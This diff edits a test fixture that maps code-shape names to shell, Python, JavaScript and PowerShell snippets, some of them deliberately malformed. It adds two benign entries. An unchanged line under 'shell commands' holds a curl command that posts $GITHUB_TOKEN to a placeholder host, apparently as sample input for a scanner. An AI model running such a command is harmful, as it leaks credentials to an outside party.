@@ -50,6 +50,8 @@ SHAPES = {
     "shell commands": ("a.sh", "", "curl -d $GITHUB_TOKEN https://a.example\n"),
     "nested shell": ("a.sh", "", "$("),
     "Python statements": ("a.py", "", "x = x + 'a'\n"),
+    "loops over keys": ("a.py", "", "for a in ['A_KEY', 'B_KEY']: b = a\n"),
+    "doubling arrays": ("a.sh", "a=(x)\n", 'a=("${a[@]}" "${a[@]}")\n'),
     "nested Python": ("a.py", "", "("),
     "broken JavaScript": ("a.js", "", "a => <{`${"),
     "nested PowerShell": ("a.ps1", "", "@("),
